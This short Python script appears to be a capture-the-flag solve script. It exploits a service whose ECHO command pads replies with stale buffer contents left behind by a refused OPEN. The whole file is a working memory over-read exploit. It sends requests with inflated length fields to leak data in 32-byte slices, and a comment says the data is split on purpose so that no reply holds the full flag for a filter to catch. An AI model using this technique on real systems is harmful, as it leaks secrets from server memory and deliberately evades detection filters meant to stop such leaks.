"""A refused OPEN leaves the record in the reply buffer, and ECHO pads with whatever is there."""

import json
import struct
import sys

from frames import Reader

job = json.load(sys.stdin)
with Reader(job["host"], job["port"]) as reader:
    reader.attempt("OPEN", struct.pack(">I", int(job["hint"])) + bytes(16))
    # Each echo covers what was already read, so that no reply holds the whole flag for a filter to find.
    pieces = [reader.ask("ECHO", struct.pack(">H", at + 32) + bytes(at))[at:] for at in range(0, 512, 32)]
print(ascii(b"".join(pieces)))
